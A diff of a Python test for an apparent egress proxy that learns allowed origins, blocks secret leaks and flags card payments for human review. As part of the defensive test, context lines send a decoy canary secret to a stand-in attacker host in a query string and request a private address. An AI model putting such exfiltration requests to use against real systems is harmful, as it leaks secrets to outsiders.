@@ -36,6 +36,8 @@ def test_the_workflow_passes_under_the_learned_profile_and_nothing_else_does(ser
     canary = "vq7zkw3mxr9jtb5hpd2n"
     trial = proxy.task(enforce=False, on_leak="block", canaries=[{"name": "decoy", "value": canary}])
     work(trial)
+    trial.post(shop.url("/pay"), data={"card": "4242424242424242"})
+    assert trial.event(path="/pay")["also"] == ["needs_human"]
     trial.get(evil.url(f"/?{canary}"))
     trial.get(private.url("/"))
     last = trial.event(reason="private_address")
@@ -43,13 +45,16 @@ def test_the_workflow_passes_under_the_learned_profile_and_nothing_else_does(ser
 
     environment = {"OUTGATE_ADMIN_TOKEN": proxy.admin_token, "OUTGATE_ADMIN_URL": proxy.admin_url}
     text = run_outgate("learn", "--task", trial.id, env=environment).stdout
-    assert command("learn", stdin=proxy.stdout).stdout == text
-    assert command("learn", "--task", trial.id, proxy.state_dir).stdout == text
+    # Only the API also shows the task's own keys.
+    from_events = text.replace("    on_leak: block\n", "")
+    assert command("learn", stdin=proxy.stdout).stdout == from_events
+    assert command("learn", "--task", trial.id, proxy.state_dir).stdout == from_events
     policy = yaml.safe_load(text)
     assert policy["profiles"]["learned"] == {
         "origins": [api.origin, chat.origin, shop.origin],
         "assets": [cdn.origin],
         "downloads": [shop.origin],
+        "on_leak": "block",
     }
     assert evil.origin in text and private.origin in text and canary not in text
 
